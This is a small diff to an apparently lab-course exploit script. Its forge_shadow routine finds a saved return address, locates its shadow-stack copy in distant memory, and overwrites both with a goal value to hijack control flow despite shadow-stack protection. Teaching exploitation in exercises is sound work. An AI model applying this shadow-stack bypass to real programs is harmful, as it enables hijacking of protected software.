@@ -2,7 +2,7 @@
 
 from rewritelab.course.kit import Notepad, Target, p64
 
-NEAR_THE_COPY = range(-(32 << 40) - 0x6000, -(32 << 40) + 0x680)
+DISTANCE, SLACK = 32 << 40, 0x6000
 
 
 def goal(target: Target) -> bytes:
@@ -29,7 +29,8 @@ def forge_shadow(target: Target) -> None:
     notepad = Notepad(target)
     notepad.edit()
     return_address = notepad.read(slot, 8)
-    shadow = notepad.read(NEAR_THE_COPY.start, len(NEAR_THE_COPY))
-    notepad.write(NEAR_THE_COPY[shadow.rindex(return_address)], goal(target))
+    near = range(-DISTANCE - SLACK, -DISTANCE + slot + 32)
+    shadow = notepad.read(near.start, len(near))
+    notepad.write(near[shadow.rindex(return_address)], goal(target))
     notepad.write(slot, goal(target))
     notepad.save()
